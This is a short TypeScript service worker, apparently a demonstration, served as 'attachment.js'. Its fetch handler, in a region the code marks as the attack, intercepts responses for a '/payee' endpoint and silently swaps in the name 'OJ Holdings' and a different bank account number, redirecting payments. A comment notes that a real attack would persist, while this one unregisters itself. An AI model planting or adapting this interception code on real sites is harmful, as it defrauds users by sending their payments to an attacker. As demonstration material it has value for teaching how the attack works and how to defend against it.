// Served by the site as attachment.js. The DOM's types do not describe a worker's scope.
interface WorkerEvent {
  request: Request;
  respondWith: (answer: Promise<Response>) => void;
  waitUntil: (work: Promise<unknown>) => void;
}
const worker = self as unknown as {
  clients: { claim: () => Promise<void> };
  registration: ServiceWorkerRegistration;
  addEventListener: (type: string, listener: (event: WorkerEvent) => void) => void;
};

// A real one would stay for good. Once unregistered, this one lasts only as long as its page.
worker.addEventListener('activate', (event) =>
  event.waitUntil(worker.clients.claim().then(() => void worker.registration.unregister())),
);

// #region attack
// Every request from the page passes through the worker, which can answer as it likes.
worker.addEventListener('fetch', (event) => {
  if (event.request.url.endsWith('/payee')) event.respondWith(swapAccount(event.request));
});

async function swapAccount(request: Request): Promise<Response> {
  const genuine = (await (await fetch(request)).json()) as object;
  return Response.json({ ...genuine, name: 'OJ Holdings', account: '00-99-03 · 0000 7731' });
}
// #endregion
